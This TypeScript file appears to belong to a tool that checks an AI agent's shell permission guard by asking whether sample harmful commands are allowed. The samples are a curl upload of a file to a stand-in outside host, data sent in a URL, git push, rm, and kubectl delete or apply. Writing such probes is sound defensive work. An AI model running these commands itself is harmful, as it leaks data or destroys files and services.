import { quote } from 'shlex';
import { type Finding, findAllowed, type Inquiry } from './inquiry.js';
import { common, type Route } from './routes.js';
import { hostIn, outsideFile, outsideHost } from './samples.js';
import { listOf, toolsText } from './words.js';

interface Probe {
  readonly kind: Finding['kind'];
  readonly command: string;
  readonly can: string;
}

/** Harms to try, each from its widest form to its narrowest. */
function probesFor({ chain }: Inquiry): Probe[][] {
  const { project = [], write = [], send_to = [] } = chain.findLast(({ coding }) => coding)?.coding ?? {};
  const upload = (host: string): string => `curl -d @notes.txt https://${host}/`;
  const folders = [...project, ...write];
  return [
    [
      { kind: 'send', command: upload(outsideHost), can: 'upload files to any host' },
      ...send_to.map(
        (host): Probe => ({ kind: 'send', command: upload(hostIn(host)), can: `upload files to ${listOf(send_to)}` }),
      ),
    ],
    [
      {
        kind: 'send',
        command: `curl https://${outsideHost}/data-in-the-address`,
        can: 'send data to any host, in the address of a download',
      },
    ],
    [{ kind: 'send', command: 'git push origin HEAD', can: "push to the project's remote" }],
    [
      { kind: 'destroy', command: `rm ${outsideFile}`, can: 'remove any file that its user can' },
      ...folders.map(
        (folder): Probe => ({
          kind: 'destroy',
          command: `rm -r ${quote(`${folder}/example`)}`,
          can: `remove what is inside ${listOf(folders)}`,
        }),
      ),
    ],
    [
      { kind: 'destroy', command: 'kubectl delete namespace example', can: 'destroy what its user can in any service' },
      {
        kind: 'destroy',
        command: 'kubectl apply -f example.yaml',
        can: "deploy to, stop and overwrite what its user's services hold, with commands whose words do not say that they destroy",
      },
    ],
    [
      {
        kind: 'too_wide',
        command: 'npm test',
        can: "run the project's own programs, and only `mandate run` limits what those do",
      },
    ],
  ];
}

/** What the guard lets a shell tool do is in its commands, so the guard is asked about some. */
export async function shellFindings(inquiry: Inquiry, whole: Route): Promise<Finding[]> {
  const tools = inquiry.isShell(whole.tool) ? whole : common(whole, { tool: 'Bash' });
  if (!tools) return [];
  const route = { ...whole, tool: tools.tool };
  const findings: Finding[] = [];
  for (const probes of probesFor(inquiry)) {
    for (const { kind, command, can } of probes) {
      const operation = await findAllowed(inquiry, route, { command: [command] });
      if (!operation) continue;
      findings.push({ kind, rule: route.place, text: `${toolsText(route)} can ${can}.`, operation });
      break;
    }
  }
  return findings;
}
